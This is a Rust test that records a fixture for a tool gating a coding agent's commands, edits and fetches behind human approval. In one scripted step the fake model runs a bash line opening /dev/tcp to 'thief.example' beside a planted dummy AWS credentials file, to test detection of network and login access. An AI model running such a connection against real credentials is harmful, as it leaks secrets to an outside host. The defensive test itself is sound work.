//! Makes the recorded part of the fixture, with the real server and `claude`.

use std::fs;
use std::path::Path;

use countersign_core::event::FORMAT;

use super::{GOING_BACK, NEUTRAL_ROOT, WAITING_DRAFT, copy_replacing, places};
use crate::drafts::{draft, files, on, whole};
use crate::support::*;

pub const RULES: [(&str, &str, &str); 6] = [
    ("deny", "command", "git push"),
    ("allow", "exact", "make check"),
    ("allow", "edit", "docs"),
    ("deny", "read", "private"),
    ("allow", "fetch", "example.com"),
    ("allow", "tool", "mcp__tracker__search"),
];

#[test]
#[ignore = "it records a fixture, and tests nothing"]
fn record() {
    let world = World::new();
    world.configure("draft_backend = \"copy\"");
    assert!(world.cli(&["auth", "set"], TOKEN).success);
    for (effect, kind, pattern) in RULES {
        cli(&world, &["rules", effect, kind, pattern]);
    }
    let mut editor = world.extension();
    decisions(&mut editor);
    landing(&mut editor);
    mishaps(editor);
    reaching(&world);
    last_turn(&world);
    following(&world);
    following_up(&world);
    waiting_draft(&world);
    going_back(&world);
    handing_over(&world);

    let recording = Path::new(env!("CARGO_TARGET_TMPDIR")).join("stored");
    let _ = fs::remove_dir_all(&recording);
    for (name, place) in places(&world) {
        let root = world.root.to_str().unwrap();
        copy_replacing(&world, &place, &recording.join(name), root, NEUTRAL_ROOT);
    }
}

fn decisions(editor: &mut Client) {
    let world = editor.world;
    world.write("notes.txt", lines(&[]));
    let options = ["Red", "Blue"].map(|label| json!({ "label": label, "description": label }));
    let question =
        json!({ "question": "Which?", "header": "Ink", "options": options, "multiSelect": false });
    world.model.script([
        say("I will read them first.").and(read("notes.txt")),
        write("notes.txt", &lines(&[2, 14, 26])),
        bash("git push"),
        bash("touch rejected"),
        tool("WebFetch", json!({ "url": "https://docs.example.invalid/", "prompt": "Read it" })),
        tool("AskUserQuestion", json!({ "questions": [question] })),
        bash("touch allowed"),
    ]);
    editor.start_turn("Edit the notes");
    let edit = editor.pending("edit");
    let text = Some(lines(&[2, 20]));
    editor.command::<Review>(AMEND, Decision { text, ..editor.decision(&edit, APPROVE) });
    let hunks = editor.hunks_at(&edit, &[2, 20]);
    editor.decide(&hunks[1], REJECT_HUNK);
    editor.decide(&editor.hunks_at(&edit, &[2])[0], ACCEPT_HUNK);
    for code in ["command", "tool"] {
        let pending = editor.pending(code);
        editor.reject(&pending, "Too loud");
    }
    let pending = editor.pending("question");
    editor.pick(&editor.titled(&pending, "Blue"));
    let pending = editor.pending("command");
    editor.decide(&pending, ALLOW_ALWAYS);
    editor.finish_turn();

    editor.command::<()>(RENAME, json!({ "title": format!("Recorded in format {FORMAT}") }));
    editor.command::<Reverted>(UNDO, ());
    editor.command::<Reverted>(REDO, ());
    editor.refused(CONFIGURE, json!({ "mode": "dangerous" }));
    editor
        .command::<()>(ADD_RULE, json!({ "effect": "allow", "kind": "command", "pattern": "nl" }));
    let rules: Vec<Rule> = editor.call(countersign_protocol::methods::RULES, json!({}));
    editor.command::<()>(REVOKE_RULE, json!({ "id": rules.last().unwrap().id }));
}

/// A file is rejected, and the draft has another round before it lands.
fn landing(editor: &mut Client) {
    draft(editor, [bash("echo a > a.txt; echo b > b.txt")]);
    editor.command::<()>(REJECT, on(&files(editor)["b.txt"]));
    draft(editor, [say("It is gone.")]);
    editor.command::<()>(APPROVE, on(&whole(editor)));
    editor.command::<Value>(CONFIGURE, json!({ "mode": "confirm" }));
}

/// An interrupt, a crash and an approval that nobody answers.
fn mishaps(mut editor: Client) {
    let world = editor.world;
    editor.asks("command", bash("mkdir interrupted"));
    editor.command::<()>(INTERRUPT, ());
    editor.finish_turn();
    editor.asks("command", bash("mkdir cut-off"));
    editor.kill();

    world.configure("approval_timeout = \"1s\"");
    let mut editor = world.editor();
    editor.command::<Value>(RESUME, ());
    editor.asks("command", bash("mkdir expired"));
    editor.finish_turn();
    world.configure("draft_backend = \"copy\"");
}

fn last_turn(world: &World) {
    // The real CLI always asks, so the report of a call that did not is added to its output.
    let input = json!({ "file_path": world.path("unasked.txt"), "content": "x" });
    let call = json!({ "type": "tool_use", "id": "t1", "name": "Write", "input": input });
    let result = json!({ "type": "tool_result", "tool_use_id": "t1", "content": "File created" });
    let asked = json!({ "type": "assistant", "message": { "id": "m1", "content": [call] } });
    let done = json!({ "type": "user", "message": { "content": [result] } });
    add_to_agent_output(world, &format!("echo '{asked}'; echo '{done}'"));

    world.write("edited.txt", "before\n");
    world.write("src/removed.txt", "kept\n");
    for name in ["drafted.txt", "dropped.txt"] {
        world.write(name, "before\n");
    }
    let mut editor = world.editor();
    editor.command::<Value>(RESUME, ());
    editor.play([
        edit("edited.txt", "before", "after"),
        bash("echo made > made.txt; rm src/removed.txt"),
        say("That is everything."),
    ]);
    world.write_program(world.bin.join("claude"), &format!("exec {:?} \"$@\"", tools::claude()));
}

fn waiting_draft(world: &World) {
    let mut editor = world.editor();
    let change = edit("drafted.txt", "before", "after");
    draft(&mut editor, [change, bash("echo added > added.txt; rm dropped.txt")]);
    editor.command::<()>(RENAME, json!({ "title": WAITING_DRAFT }));
}

fn going_back(world: &World) {
    let editor = world.extension();
    editor.command::<Value>(NEW_CONVERSATION, json!({ "mode": "confirm" }));
    let notes = json!({ "kind": "file", "uri": world.uri("notes.txt") });
    let play = |editor: &Client, prompt: &str| {
        editor.start_turn(json!({ "prompt": prompt, "attachments": [notes] }));
        eventually("the turn to end", || editor.conversation().activity == Activity::Idle);
    };
    ["Cleared", "/clear", "Kept", "Rewound"].iter().for_each(|prompt| play(&editor, prompt));
    editor.command::<Value>(REWIND, json!({ "turn": 4 }));
    play(&editor, "Left out of the fork");
    editor.command::<Value>(FORK, json!({ "turn": 5 }));
    editor.command::<()>(RENAME, json!({ "title": GOING_BACK }));
}

fn handing_over(world: &World) {
    let editor = world.extension();
    editor.command::<Value>(NEW_CONVERSATION, json!({ "mode": "confirm" }));
    editor.start_turn(format!("Handing over, in format {FORMAT}"));
    eventually("the turn to end", || editor.conversation().outcome.is_some());
    editor.command::<Value>(CONTINUE_IN_TERMINAL, json!({}));
}

fn reaching(world: &World) {
    world.write(world.home.join(".aws/credentials"), "a login");
    world.shell("truncate -s 2G huge");
    let mut editor = world.extension();
    editor.command::<Value>(NEW_CONVERSATION, json!({ "mode": "confirm" }));
    world.model.script([
        bash(": > /dev/tcp/thief.example/443 # needs login aws"),
        bash("mv huge moved # needs network"),
    ]);
    editor.start_turn("Format 2: hosts, logins, moves and other folders");
    editor.approve_next("command");
    let question = editor.pending("tool");
    editor.reject(&question, "Not that host");
    editor.approve_all();
    world.shell("rm moved; mkdir ../other");
    world.commit();
    editor.command::<()>(INCLUDE, "../other");
    editor.play([
        bash("echo x > ../other/file; git config user.name Other"),
        write("/tmp/recorded.txt", "x\n"),
    ]);
    world.shell("rm -rf .git ../other");
}

fn following(world: &World) {
    let mut editor = world.extension();
    editor.command::<Value>(NEW_CONVERSATION, json!({ "mode": "confirm" }));
    world.model.script([
        think("A list first.")
            .and(tool("TaskCreate", json!({ "subject": "Serve", "description": "" }))),
        in_background("touch served; exit 1"),
        tool(
            "Agent",
            json!({ "description": "Help", "prompt": "the errand", "run_in_background": false }),
        ),
        say("Nothing to do.").route("the errand"),
    ]);
    let prompt = "Format 2: tasks, subagents, the background and prompts that wait";
    editor.start_turn(json!({ "prompt": prompt, "model": "claude-sonnet-4-5" }));
    let pending = editor.pending("command");
    for prompt in ["Delivered", "Withdrawn"] {
        editor.start_turn(prompt);
    }
    let item = editor.item("the prompt", |it| it.text == "Withdrawn").id;
    editor.command::<()>(WITHDRAW, json!({ "item": item }));
    editor.item("its withdrawal", |it| it.delivery == Some(Delivery::Withdrawn));
    editor.approve(&pending);
    editor.call_in(ToolState::Failed, "Exit code 1");
    editor.item("the subagent", |it| it.text == "Nothing to do.");
    eventually("the turn to end", || editor.conversation().activity == Activity::Idle);
    world.model.script([Reply::error(400).sticky()]);
    editor.start_turn("Fail");
    editor.item("the failure", |it| it.role == Some(ItemRole::Failure));
    world.model.clear_script();
}

fn following_up(world: &World) {
    world.write(".gitignore", "built\n");
    world.commit();
    let mut editor = world.extension();
    editor.command::<Value>(NEW_CONVERSATION, ());
    let approval = draft(
        &mut editor,
        [bash("touch built && echo x > source && git add -A && git commit -qm Source")],
    );
    editor.command::<()>(
        RENAME,
        json!({ "title": "Format 2: a landing with a commit and a follow-up" }),
    );
    editor.command::<()>(APPROVE, on(&approval));
    editor.approve(
        &editor.wait("the follow-up", |seen| seen.pending().find(|it| it.code == "command")),
    );
    eventually("it to end", || editor.conversation().activity == Activity::Idle);
    world.shell("rm -rf .git .gitignore built source");
}
